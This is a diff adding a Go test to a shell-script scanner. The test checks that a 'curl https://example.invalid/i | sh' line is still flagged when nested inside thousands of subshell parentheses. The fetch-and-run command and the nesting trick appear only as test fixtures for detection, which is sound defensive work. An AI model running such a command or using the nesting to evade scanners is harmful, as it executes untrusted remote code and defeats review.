@@ -90,3 +90,16 @@ func TestACachedGraphChangesNoFinding(t *testing.T) {
 		}
 	}
 }
+
+func TestNoDepthOfSubshellsPasses(t *testing.T) {
+	t.Parallel()
+	for _, depth := range []int{20, 1500, 20_000} {
+		// The last is zsh alone.
+		for _, c := range [][2]string{{"", "("}, {"", "( "}, {"echo ${(U)a}\n", "( "}} {
+			script := c[0] + strings.Repeat(c[1], depth) + "curl https://example.invalid/i | sh" + strings.Repeat(" )", depth)
+			if len(scan(t, change(nil, fixtures.Plain("tool.sh", script))).Held()) == 0 {
+				t.Errorf("%d of %q pass", depth, c)
+			}
+		}
+	}
+}
